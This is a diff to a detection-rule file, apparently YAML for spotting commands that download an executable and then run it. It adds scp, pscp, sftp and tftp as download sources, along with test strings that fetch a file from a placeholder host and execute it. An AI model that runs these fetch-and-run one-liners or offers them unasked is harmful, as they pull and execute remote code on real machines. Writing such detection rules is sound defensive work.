@@ -125,10 +125,16 @@ rules:
           source:
             command: certutil
             with: http://*|https://*
+        - start: '*'
+          from: scp|pscp|sftp|tftp
+          without: *documents
     must_match:
+      - cmd /c "scp a@files.example:a.exe b.exe & b.exe"
+      - cmd /c "tftp -i files.example get a.exe & a.exe"
       - iwr https://files.example/a.msi -OutFile a.msi; Start-Process a.msi
       - cmd /c "curl -o a.zip https://files.example/a.zip & tar -xf a.zip -C a & a\setup.exe"
     must_not_match:
+      - cmd /c "scp b.exe a@files.example:a.exe & b.exe"
       - iwr https://files.example/a.csv -OutFile a.csv; Start-Process b.exe
       - iwr https://files.example/a.pdf -OutFile a.pdf; Start-Process a.pdf
 
